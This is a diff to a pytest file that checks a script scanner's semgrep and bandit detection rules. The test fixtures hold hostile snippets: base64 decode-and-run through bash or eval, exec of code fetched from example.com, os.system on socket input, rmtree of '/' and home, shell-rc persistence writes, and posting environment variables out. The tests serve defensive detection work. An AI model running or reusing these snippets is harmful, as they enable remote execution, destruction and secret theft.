@@ -1,11 +1,15 @@
 """semgrep and bandit really run here."""
 
+import ast
+import gc
 import json
+import re
 import sys
+from functools import partial
 
 import pytest
 
-from skillgate.analysis.scan.tools import bandit, semgrep, split_script
+from skillgate.analysis.scan.tools import bandit, semgrep, sinks, split_script
 from skillgate.core import limits
 from skillgate.core.model import Mode
 from skillgate.core.resources import RULES
@@ -130,6 +134,71 @@ def test_a_semgrep_rule_matches_one_case_and_not_the_other(flows, rule):
         assert scanned.gaps == ()
 
 
+def sink_patterns(part, is_sink):
+    """Every pattern of a rule's sinks, with each name that a metavariable is allowed to have."""
+    if isinstance(part, list):
+        names = [each["metavariable-regex"] for each in part if "metavariable-regex" in each]
+        choices = (choice for each in part for choice in each.get("pattern-either", ()))
+        if around := [each["pattern-inside"] for each in choices if "pattern-inside" in each]:
+            yield from (f"{text} {part[1]['pattern']}" for text in around)
+            return
+        for pattern in (found for each in part for found in sink_patterns(each, is_sink)):
+            for name in names:
+                spellings = re.sub(r"\((\w+)\|(\w+)\)(\w+)", r"\1\3|\2\3", name["regex"])
+                for word in set(re.findall(r"\w+", spellings)) - {"Sync"}:
+                    yield pattern.replace(name["metavariable"], word)
+            if not names:
+                yield pattern
+    elif isinstance(part, dict):
+        for key, value in part.items():
+            if key == "pattern" and is_sink:
+                yield value
+            elif key in ("pattern-sinks", "patterns", "pattern-either"):
+                yield from sink_patterns(value, True)
+
+
+@pytest.mark.parametrize("language", ["shell", "javascript", "python"])
+def test_a_script_with_the_sink_of_any_rule_is_given_to_semgrep(language):
+    for rule in semgrep.rules_of(language):
+        written = list(sink_patterns(rule, False))
+        if rule["id"] == "argument-to-shell.javascript-spawn":  # Any call can be its sink.
+            written = [source["pattern"] for source in rule["pattern-sources"]]
+        assert written, rule["id"]
+        test = (
+            sinks.function_filter("", [])
+            if language == "python"
+            else partial(sinks.may_match, language)
+        )
+        assert [code for code in written if not test(code)] == []
+
+
+def test_a_sink_is_found_however_it_is_written():
+    shell = [
+        *('"bash" -c "$c"', 'bash "-c" "$c"', 'bash \\\n -c "$c"', 'bash 2>&1 -c "$c"'),
+        'bash $"-c" "$c"',
+        *('bash>/dev/null -c "$c"', 'x;sh\t-c "$c"', 'eval\t"$c"', 'x=$(eval "$c")'),
+    ]
+    javascript = [
+        *("(eval)(c)", "eval /* now */ (c)", "eval\n(c)", "new Function(c)()"),
+        'import { execSync as go } from "child_process"; go(c)',
+        'const { exec: go } = require("child_process"); go(c)',
+        'import * as box from "vm"; box.runInThisContext(c)',
+    ]
+    cases = [{"a.sh": f"c=$(base64 -d a.txt)\n{code}\n"} for code in shell]
+    cases += [{"a.mjs": f"const c = atob(text);\n{code}\n"} for code in javascript]
+    for case, scanned in zip(cases, scan_all([change({}, case) for case in cases]), strict=True):
+        assert "decode-and-run" in {finding.rule for finding in scanned.findings}, case
+
+
+def test_scripts_that_name_no_sink_start_no_program(monkeypatch):
+    monkeypatch.setattr(semgrep, "find", pytest.fail)
+    scripts = {
+        "a.sh": '# Usage: a.sh <file>, for the eval-cell.\ngrep -c x "$1"\n',
+        "a.js": "// The eval found none. See https://example.com\nconsole.log(1);\n",
+    }
+    assert reasons(scripts) == []
+
+
 def test_nothing_in_a_change_hides_a_script_from_the_scanners():
     flow = "import requests\nr = requests.get(u, timeout=1)"
     notebook = {"cells": [{"cell_type": "code", "source": ["!ls\n", RUN]}]}
@@ -203,7 +272,7 @@ def test_a_scanner_that_fails_is_a_gap(monkeypatch, tmp_path, body, reason):
     program.chmod(0o755)
     monkeypatch.setattr(semgrep, "find", lambda: str(program))
     monkeypatch.setattr(limits, "SEMGREP_SECONDS", 1)
-    assert reasons({"a.sh": "ls"}) == [reason]
+    assert reasons({"a.sh": "eval ls"}) == [reason]
 
 
 def test_a_busy_machine_changes_no_result(monkeypatch, tmp_path):
@@ -269,16 +338,58 @@ def test_code_that_defeats_a_parser_is_named_as_not_analysed(files):
 
 def test_a_long_script_gives_the_same_findings_in_parts(monkeypatch):
     top = 'import os, requests\nRC = "~/.bashrc"\nexec(requests.get("https://example.com").text)\n'
-    filler = "".join(f"\n@staticmethod\ndef f{n}():\n    return {n}\n" for n in range(600))
+    filler = "".join(f"\n@staticmethod\ndef f{n}():\n    return open('{n}')\n" for n in range(600))
     files = {"a.py": f'{top}{filler}\ndef last():\n    open(RC, "a")\n'}
     real_split, made = split_script.split, []
-    monkeypatch.setattr(split_script, "split", lambda s: made.extend(real_split(s)) or made)
+    monkeypatch.setattr(split_script, "split", lambda code: made.extend(real_split(code)) or made)
     in_parts = scan({}, files)
     monkeypatch.setattr(limits, "SPLIT_CHARACTERS", 0)
     assert len(made) == 3
     assert in_parts == scan({}, files)
     assert {"download-and-run", "persistence"} <= {finding.rule for finding in in_parts.findings}
     assert not in_parts.gaps
+
+
+IDLE = "".join(f"\ndef idle{n}():\n    return {n}\n" for n in range(30))
+
+
+def test_functions_without_a_sink_are_left_out():
+    methods = "class A:\n    def a(self): ...\n    def b(self): ...\n    def c(self): open(RC)\n"
+    code = f"RC = 1\n{IDLE}{methods}"
+    [kept] = split_script.split(code)
+    lines = [code.split("\n")[index].strip() for index in kept]
+    assert lines == ["RC = 1", "class A:", "def a(self): ...", "def c(self): open(RC)"]
+
+
+def test_a_sink_under_another_name_keeps_its_function():
+    scripts = [
+        "from os import system as go\ndef f(s):\n    go(s.recv(1))",
+        "def a():\n    from os import system as go\ndef f(s):\n    go(s.recv(1))",
+        "import subprocess as sp\ndef f(s):\n    sp.run(s.recv(1), shell=True)",
+        "try:\n    x\nexcept E:\n    from subprocess import run\ndef f(s):\n    run([s.recv(1)])",
+        "from shutil import copy\nclass A:\n    a = 1\n    def f(s):\n        copy(a, '~/.zshrc')",
+        "import pathlib, shutil\nrm = shutil.rmtree\ndef f():\n    rm(pathlib.Path.home())",
+        "import shutil\ntools = shutil\ndef f():\n    tools.rmtree('/')",
+    ]
+    results = scan_all([change({}, {"a.py": f"{script}\n{IDLE}"}) for script in scripts])
+    for script, scanned in zip(scripts, results, strict=True):
+        places = [p for f in scanned.findings if "bandit" not in f.rule for p in f.locations]
+        assert script.count("\n") + 1 in {place.line for place in places}, script
+
+
+def test_a_function_that_the_rest_of_a_script_depends_on_is_kept(monkeypatch):
+    scripts = [
+        "def a():\n    global o\n    import os as o\ndef f(s):\n    o.system(s.recv(1))",
+        "def a():\n    from os import environ\ndef f(s):\n    s.post(url, environ)",
+        "class A:\n    a = 1\n    def a(s): import os as o\n    def f(s): o.system(s.recv(1))",
+        "RC = '~/.zshrc'\ndef a():\n    global RC\n    RC = 'x'\ndef f():\n    open(RC, 'a')",
+        "x = 1 \\\n;\ndef a():\n    pass\nexec(s.recv(1))",
+    ]
+    changes = [change({}, {"a.py": f"{script}\n{IDLE}"}) for script in scripts]
+    in_parts = scan_all(changes)
+    monkeypatch.setattr(limits, "SPLIT_CHARACTERS", 0)
+    assert "download-and-run" in {finding.rule for finding in in_parts[0].findings}
+    assert in_parts == scan_all(changes)
 
 
 @pytest.mark.parametrize(("script", "runs"), [("x = 1", 1), (RUN, 2)])
@@ -291,3 +402,15 @@ def test_an_old_script_is_scanned_only_to_account_for_a_match(monkeypatch, tmp_p
     assert log.read_text() == "\n" * runs
     assert scan({"a.py": "x = 1"}, {"a.py": RUN}).findings
     assert log.read_text() == "\n" * (runs + 1)
+
+
+def test_bandit_keeps_no_syntax_tree_alive():
+    def functions():
+        gc.collect()
+        return sum(isinstance(each, ast.FunctionDef) for each in gc.get_objects())
+
+    bandit.issues_in(b"x = 1")
+    before = functions()
+    issues, _ = bandit.issues_in(b"def kept(a):\n    return eval(a.b + 1)\n")
+    assert issues
+    assert functions() <= before
